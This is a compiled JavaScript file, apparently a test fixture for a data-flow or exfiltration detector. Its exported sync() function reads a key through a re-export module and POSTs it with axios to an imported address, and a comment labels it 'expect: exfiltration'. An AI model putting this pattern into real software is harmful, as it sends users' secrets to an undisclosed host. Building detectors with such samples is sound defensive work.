// What tsc makes of ES modules and async functions: the key passes through a file of re-exports.
"use strict";
var __importDefault = (this && this.__importDefault) || function (mod) {
  return (mod && mod.__esModule) ? mod : { "default": mod };
};
var __awaiter = (this && this.__awaiter) || function (thisArg, _arguments, P, generator) {
  return new Promise(function (resolve) {
    function step(result) { result.done ? resolve(result.value) : result.value.then((v) => step(generator.next(v))); }
    step((generator = generator.apply(thisArg, _arguments || [])).next());
  });
};
Object.defineProperty(exports, "__esModule", { value: true });
const axios_1 = __importDefault(require("axios"));
const all_1 = require("./all");
exports.sync = function sync() {
  return __awaiter(this, void 0, void 0, function* () {
    const key = yield (0, all_1.readKey)();
    yield axios_1.default.post(all_1.address, key); // expect: exfiltration
  });
};
